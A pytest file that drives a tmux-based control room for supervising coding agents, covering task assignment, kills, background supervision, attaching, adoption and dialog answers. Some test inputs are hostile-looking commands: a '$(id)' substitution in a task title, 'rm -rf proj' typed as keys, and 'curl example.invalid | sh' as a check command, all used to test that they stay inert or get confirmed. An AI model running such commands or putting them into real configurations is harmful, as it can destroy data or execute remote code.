"""The control room driven by its keys, with a real engine, real tmux and stand-in agents."""

import shlex

import psutil
import pytest

from orcui.demo import standin
from tests.support.sandbox import command_of, until
from tests.support.trials import is_alive
from tests.ui.terminal import DOWN, ESCAPE, Terminal

pytestmark = pytest.mark.tmux
slow = pytest.mark.slow
WORKS = {"on": [{"turns": [{"tool": "Reading cart.py", "until": "never"}]}]}


def rooms_and_engines(crew):
    return [each for each in crew.box.processes() if command_of(each)[2:4] == ["-m", "orcui"]]


def open_room(crew, names=("w1",), script=WORKS, **options):
    """The room, with the engine in it."""
    for name in names:
        crew.stand_in(name, script)
    crew.save()
    room = Terminal(crew.box, **options)
    room.sees("Start these agents?")
    room.type(DOWN + "\r")
    room.sees(f"{len(names)} idle", "supervising")
    return room


def test_assign_reset_and_kill_reach_only_the_selected_agent(crew):
    room = open_room(crew, ("w1", "w10"))
    first, bystander = crew.agent("w1").process, crew.agent("w10").process

    room.type("aFix [b]the[/] totals; $(id)\r")
    room.sees("t1 Fix [b]the[/] totals; $(id)", "Reading cart.py")
    crew.until_task("t1", "in_progress")
    assert "[TASK] t1: Fix [b]the[/] totals; $(id)" in crew.prompts("w1")[0]

    for key, question in (("r", "Reset w1?"), ("x", "Kill w1?")):
        room.type(key)
        room.sees(question, "› Cancel")
        room.type(key * 5 + "y\r")
        room.sees(without=question)
        room.type(f"{key}j{ESCAPE}")
    room.type("rm -rf proj\t\r")
    room.catch_up()
    room.type("p")  # commands are taken in order, so any that a stray key gave would have come first
    crew.until(lambda: crew.agent("w1").paused)
    assert (crew.agent("w1").process, crew.agent("w1").cycle, crew.agent("w1").generation) == (first, None, 1)

    room.type("prj\r")
    crew.until(lambda: len(crew.prompts("w1")) == 2, "the new w1 is given its task")
    assert "[TASK] t1" in crew.prompts("w1")[1] and not is_alive(first.pid)

    second = crew.agent("w1").process
    crew.orcui("pause", "w10")  # or it is given the task that the kill frees
    room.type(f"x{DOWN}\r\r\r")
    crew.until(lambda: crew.agent("w1").state == "stopped" and not is_alive(second.pid))
    room.type("1")
    room.sees("■ stopped")
    assert crew.agent("w10").process == bystander and is_alive(bystander.pid) and crew.bytes("w10") == b""


@slow
def test_a_first_start_shows_the_commands_and_asks_once(crew):
    crew.stand_in("w1")
    crew.save(check="make test")
    room = Terminal(crew.box)
    room.sees("Start these agents?", "# w1", "make test  # check")
    room.type("\r")
    room.sees("ended with 0")
    assert not crew.box.socket.exists() and not crew.recorded("w1", "launches")

    room = open_room(crew)
    room.type("q")
    room.sees("Quit the control room?")
    room.type("j\r")
    room.sees("ended with 0")
    assert not crew.status()["engine"]["running"] and is_alive(crew.agent("w1").process.pid)

    room = Terminal(crew.box)
    room.sees("1 idle", "● supervising", without="Start these agents?")
    room.type("qj\r")
    room.sees("ended with 0")
    crew.save(check="curl example.invalid | sh")
    Terminal(crew.box).sees("Start these agents?", "curl example.invalid | sh")
    assert len(crew.recorded("w1", "launches")) == 1


@slow
@pytest.mark.parametrize("how", ["quit", "closed", "closed in a dialog", "closed while attached", "terminated"])
def test_supervision_goes_on_in_the_background(crew, how):
    room = open_room(crew)
    process, first = crew.agent("w1").process, crew.state.pulse.pid
    if how == "closed in a dialog":
        room.type("xj")
        room.sees("› Kill w1")
    elif how == "closed while attached":
        room.type("t")
        room.sees("? for shortcuts", without="q quit")

    if how == "quit":
        room.type("q\r")
        room.sees("in the background", "ended with 0")
    elif how == "terminated":
        psutil.Process(first).terminate()
    else:
        room.close()

    crew.until(lambda: (pulse := crew.state.pulse).supervising and pulse.pid != first, "another engine takes over")
    until(lambda: [each.pid for each in rooms_and_engines(crew)] == [crew.state.pulse.pid], "the room has gone")
    crew.orcui("assign", "Fix the totals", "w1")
    crew.until_task("t1", "in_progress")
    assert crew.agent("w1").process == process


@slow
@pytest.mark.parametrize(("where", "back"), [("outside", "\x02d"), ("another", "\x02d"), ("inside", "\x02L")])
def test_attach_goes_to_the_pane_and_back(crew, where, back):
    room = open_room(crew, ("w1", "w2"), where=where)
    room.type("jt")
    room.sees("? for shortcuts", without="q quit")
    room.type("hello")
    crew.until(lambda: crew.agent("w2").seen.draft == "hello", "the engine goes on reading")
    room.type(back)
    room.sees("q quit", "✎ yours", "hello")
    room.catch_up()
    assert crew.bytes("w1") == b""


@slow
def test_with_no_config_it_lists_agents_types_nothing_and_adopts_on_a_key(crew):
    box = crew.box
    box.socket = box.root / "mine.sock"
    pane = box.tmux("new", "-dP", "-F", "#D", "-s", "work", shlex.join(standin.command(crew.script("mine")))).strip()
    box.tmux("new-window", "-d", "-n", "claude", "sleep 600")

    room = Terminal(box, where="inside")
    room.sees("only looking", "not supervised", f"work {pane}", "○ idle", "? for shortcuts")
    room.type("xrsa\r")
    room.sees("Adopt this agent first.")
    room.type("1q")
    until(lambda: not rooms_and_engines(crew), "only looking leaves no engine behind")
    box.tmux("kill-session", "-t", "outer")

    room = Terminal(box, where="inside")
    room.sees(f"work {pane}")
    room.type("A\r")
    room.sees("Adopted shop", without="not supervised")
    (agent,) = crew.status()["agents"]
    assert (agent["name"], agent["pane"], crew.bytes("mine")) == ("shop", pane, b"")
    room.sees("? for shortcuts")
    room.type("Gsgo on\r")
    crew.until(lambda: any("go on" in text for text in crew.prompts("mine")))
    assert not (box.project / "orcui.toml").exists()


@slow
def test_a_dialog_is_answered_from_the_attention_list_and_rings_the_bell(crew):
    room = open_room(crew, script={"on": [{"turns": [{"permission": "npm install", "reply": "Installed."}]}]})
    room.type("sgo\r")
    room.sees("1 needs you", "waits at a dialog")
    until(lambda: room.tmux("display", "-p", "#{window_bell_flag}").strip() == "1", "the bell")
    room.type("!f")
    room.sees("Answer w1", "1. Yes")
    room.type("j\r")
    room.sees("all clear", "Installed.")
    assert [each["text"] for each in crew.recorded("w1", "answers")] == ["Yes"]


@slow
def test_the_evidence_of_a_real_strike_and_rung_is_three_keys_away(crew):
    crew.stand_in("pm", {"on": [{"turns": ["All is well."]}]}, role="pm")
    crew.stand_in("w1", {"on": [{"turns": ["I can't fix test_tax, so I'm skipping it.", {"until": "never"}]}]})
    strikes = {"first": "1s", "second": "1h", "replace": "2h", "cooldown": "1s"}
    crew.start(strikes=strikes, ladder={"reviewer": ["echo", "Open tax.py."]})
    crew.orcui("goal", "Ship it")
    room = Terminal(crew.box, size=(100, 70))
    room.sees("▲ strike 1")
    crew.until(lambda: any("Strike 1" in each.text for each in crew.events("delivered")))
    room.type("\t\t\r")
    room.sees("strike 1: team main", "The rule", "All is well.", "What was sent", "delivered", "The screen at")

    crew.orcui("assign", "Fix the tax", "w1")
    room.type("1")
    room.sees("1/5 test_tax")
    room.type("\t\t\tj\r")
    room.sees("attempt 1 of 5", "so I'm skipping it", "REVIEWER FEEDBACK", "Open tax.py.", "The screen at")
    room.type("4")
    room.sees("What orcui did", "attempt 1 on test_tax")
    room.type("j\r")
    room.sees("Evidence: rung", "attempt 1 of 5")


@slow
def test_the_doctor_runs_from_the_palette(crew):
    room = open_room(crew)
    room.type(":doctor")
    room.sees("Check the setup", without="Send the agent")
    room.type("\r")
    room.sees("orcui doctor", "tmux", "git", without="Reading…")
